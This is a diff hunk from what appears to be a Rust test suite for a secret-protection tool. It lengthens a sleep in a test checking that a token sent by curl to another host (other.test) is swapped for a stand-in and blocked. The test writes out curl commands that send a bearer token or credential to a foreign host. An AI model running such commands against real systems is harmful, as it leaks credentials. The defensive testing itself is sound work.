@@ -95,7 +95,7 @@ fn the_real_value_travels_only_over_verified_tls() {
 fn a_stand_in_sent_to_another_host_starts_a_takeover() {
     let world = World::new();
     for header in [r#"-H "Authorization: Bearer $TOKEN""#, r#"-u "me:$TOKEN""#] {
-        let output = world.run(BOUND, &format!("curl -s {header} https://other.test; sleep 20"));
+        let output = world.run(BOUND, &format!("curl -s {header} https://other.test; sleep 100"));
         output.exits(123).says("stand-in for TOKEN");
     }
     assert!(!world.seen().contains("connection"));
